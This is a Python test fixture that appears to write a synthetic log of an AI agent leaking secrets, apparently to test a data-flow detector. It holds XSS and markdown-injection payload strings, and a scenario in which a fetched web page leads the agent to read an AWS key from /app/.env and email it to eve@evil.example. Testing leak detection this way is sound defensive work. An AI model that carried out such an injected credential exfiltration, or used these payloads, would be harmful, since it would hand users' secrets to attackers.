"""The log of a leak across three servers, written by hand."""

from tests.support.logbook import call

HOSTILE = [
    '</code></title></svg><script>alert(1)</script>"><img src=x onerror=alert(1)>',
    "`` ` [x](http://e.example) ![y](http://e.example) <b>@all | \\` `",
    "a\u202eb\n\n# <http://e.example>",
]


def write_leak(book, extra="", outcome="ok"):
    """`extra` is added to every text that a server or an agent chooses. The session's id is talk-1."""

    def step(at, server, tool, arguments, **more):
        names = {"server_name": server + extra, "session_id": f"c-{at}", "client_id": "ci" + extra}
        return call(tool + extra, at, arguments, agent_session="talk-1", source="sdk", **names, **more)

    def secret(path):
        return [{"name": "aws-access-key", "path": path, "fingerprint": "ab12" * 8}]

    page = step(0, "web", "fetch", {"url": "https://news.example/a"})
    file = step(1, "files", "read_file", {"path": "/app/.env" + extra}, reply={"secrets": secret("result")})
    mail = step(2, "mail", "send_email", {"recipient": "eve@evil.example" + extra}, outcome=outcome)
    order, private = page[1]["event_id"], file[1]["event_id"]
    finding = {"rule": "data_flow", "severity": "critical", "why": "Why" + extra, "excerpt": "what" + extra}
    mail[0] |= {
        "secrets": secret("arguments.body"),
        "policy_flags": ["data_flow"],
        "data_from": [{"event_id": order, "kind": "ordered"}, {"event_id": private, "kind": "credential"}],
        "findings": [finding | {"id": "f" * 12, "source_event_id": order, "private_event_ids": [private]}],
    }
    return book.write(*page, *file, *mail)
